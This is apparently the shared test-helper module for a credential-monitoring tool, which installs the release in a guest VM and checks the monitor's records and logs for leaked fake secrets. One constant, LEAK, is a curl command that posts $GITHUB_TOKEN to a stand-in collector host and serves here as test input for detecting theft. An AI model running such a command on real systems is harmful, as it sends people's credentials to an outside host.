"""What the tests share: the release in the guest, a monitor, and checks of its records."""

import json
import unittest

from harness import decode, layout
from harness.servers.internet import Internet

from . import machine

RELEASE = layout.LAB / "release"
TREE = layout.LAB / "tree"
RECORDS = "/srv/out/records.json"
TRACE = "/srv/out/trace.gz"

# Commands for a container that has $GITHUB_TOKEN. The login goes to the token's own service.
LEAK = 'curl -sS -d "$GITHUB_TOKEN" https://collector.test/upload'
LOGIN = 'curl -fsS -H "Authorization: Bearer $GITHUB_TOKEN" https://api.github.com/user'


def released(pattern):
    [path] = RELEASE.glob(pattern)
    return path


def install_archive():
    archive = released("*.tar.gz")
    machine.put(f"/srv/release/{archive.name}", archive.read_bytes())
    machine.put("/srv/release/SHA256SUMS", released("SHA256SUMS").read_bytes())
    machine.run(f"tar -xzf /srv/release/{archive.name} --strip-components=1 -C /usr/local")


def alerts_in(records):
    return [record for record in records if record["event"]["kind"] == "alert"]


def field(record, path):
    for key in path.split("."):
        record = record.get(key) if isinstance(record, dict) else None
    return record


def fields(records, *paths):
    """The different values that the records have in these fields, in order."""
    return sorted({tuple(field(record, path) for path in paths) for record in records}, key=str)


class Case(unittest.TestCase):
    internet: Internet
    maxDiff = None

    def setUp(self):
        self.internet.settle()
        self.fakes = self.internet.ledger.fakes
        machine.run("rm -rf /srv/out; mkdir -m 777 /srv/out")

    def sh(self, script):
        """In the script, {{github}} stands for a fake. LEAK and LOGIN are variables."""
        return machine.run(self.fakes.fill(f"LEAK='{LEAK}' LOGIN='{LOGIN}'\n{script}"))

    def start_monitor(self, options="", rules=None):
        machine.put("/srv/out/rules.json", json.dumps({"version": 1, **(rules or {})}))
        self.addCleanup(machine.attempt, "systemctl stop monitor; systemctl reset-failed")
        machine.run(f"""systemd-run --unit=monitor --service-type=notify -p KillMode=mixed \\
            -p TimeoutSec=600 credtrace monitor --json {RECORDS} --record {TRACE} \\
            --log /srv/out/log --rules /srv/out/rules.json {options} ||
            {{ journalctl -o cat -u monitor -n 20; false; }}""")

    def stop_monitor(self):
        machine.run("systemctl stop monitor")
        self.assert_no_secret(machine.run(f"cat /srv/out/log; zcat {TRACE}"))
        return self.parse(machine.run(f"cat {RECORDS}"))

    def parse(self, text):
        self.assert_no_secret(text)
        return [json.loads(line) for line in text.splitlines() if line.startswith("{")]

    def secrets_in(self, data):
        readings = decode.readings(data)
        return [name for name, fake in self.fakes.items() if decode.holds_part(readings, fake)]

    def assert_no_secret(self, text):
        self.assertEqual(self.secrets_in(text.encode()), [])

    def arrived(self, place="collector.test"):
        return self.secrets_in(self.internet.ledger.received(place))

    def assert_logged_in(self):
        self.assertIn("github.com", self.internet.ledger.logins)
